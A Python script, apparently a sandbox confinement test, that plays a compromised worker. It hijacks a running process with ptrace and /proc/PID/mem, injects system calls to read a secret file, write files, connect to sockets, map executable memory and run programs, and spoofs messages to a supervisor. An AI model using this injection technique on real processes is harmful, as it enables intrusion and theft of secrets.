"""Stands in for an attacker who runs code in a worker: makes the process PID take steps of its choosing.

Usage: takeover.py PID SECRET TARGET PORT. It prints what each attempt came to, as JSON.
"""

import ctypes
import json
import os
import socket
import struct
import sys
import time

libc = ctypes.CDLL(None, use_errno=True)
libc.ptrace.argtypes = [ctypes.c_long] * 2 + [ctypes.c_void_p] * 2
ATTACH, DETACH, GET, SET, STEP = 16, 17, 12, 13, 9
# The places in x86_64's user_regs_struct.
RAX, ORIG_RAX, RIP, RSP, ARGUMENTS = 10, 15, 16, 19, [14, 13, 12, 7, 9, 8]
pid, secret, target, port = int(sys.argv[1]), sys.argv[2], sys.argv[3], int(sys.argv[4])


def stop_after(request):
    assert libc.ptrace(request, pid, None, None) == 0, os.strerror(ctypes.get_errno())
    os.waitpid(pid, 0x40000000)


stop_after(ATTACH)
saved = (ctypes.c_long * 27)()
libc.ptrace(GET, pid, None, saved)
memory = os.open(f"/proc/{pid}/mem", os.O_RDWR)
gadget = saved[RIP] - 2
assert os.pread(memory, 2, gadget) == b"\x0f\x05", "the process is not waiting in a system call"
scratch = saved[RSP] - 8192


def call(number, *arguments):
    """Bytes among the arguments are written to the process, and passed by their address."""
    registers, free = (ctypes.c_long * 27)(*saved), scratch
    registers[RAX], registers[ORIG_RAX], registers[RIP] = number, -1, gadget
    for place, value in zip(ARGUMENTS, [*arguments, 0, 0, 0, 0, 0, 0]):
        if isinstance(value, bytes):
            os.pwrite(memory, value + b"\0", free)
            value, free = free, free + len(value) + 8
        registers[place] = value
    libc.ptrace(SET, pid, None, registers)
    stop_after(STEP)
    libc.ptrace(GET, pid, None, registers)
    return registers[RAX]


def ask(message):
    """Speaks to the supervisor in the worker's name."""
    frame = b"?" + json.dumps(message).encode()
    call(1, 0, struct.pack("<I", len(frame)) + frame, 4 + len(frame))
    time.sleep(0.3)
    length = call(45, 0, scratch, 4096, socket.MSG_DONTWAIT)
    return os.pread(memory, max(length, 0), scratch)[4:].decode()


address = struct.pack("<H", socket.AF_INET) + struct.pack(">H", port) + socket.inet_aton("127.0.0.1") + bytes(8)
sockets = [call(41, socket.AF_INET, socket.SOCK_STREAM), *range(3, 40)]
done = {
    "read": call(257, -100, secret.encode(), os.O_RDONLY) >= 0,
    "write": call(257, -100, target.encode(), os.O_WRONLY | os.O_CREAT, 0o644) >= 0,
    "look": call(262, -100, secret.encode(), scratch + 1024) == 0,
    "signal": call(62, os.getpid(), 0) == 0 or call(62, pid, 0) == 0,
    "owners_socket": call(41, socket.AF_UNIX, socket.SOCK_STREAM) >= 0,
    "connect": any(call(42, fd, address, 16) in (0, -115) for fd in sockets),
    "code": call(9, 0, 4096, 7, 0x22, -1) > 0,
    # A call that is allowed gets as far as finding that there is no such program.
    "execute": call(59, b"/no/such/program") == -2,
}
if len(sys.argv) > 5:
    done["answers"] = [ask(message) for message in json.loads(sys.argv[5])]
libc.ptrace(SET, pid, None, saved)
libc.ptrace(DETACH, pid, None, None)
print(json.dumps(done))
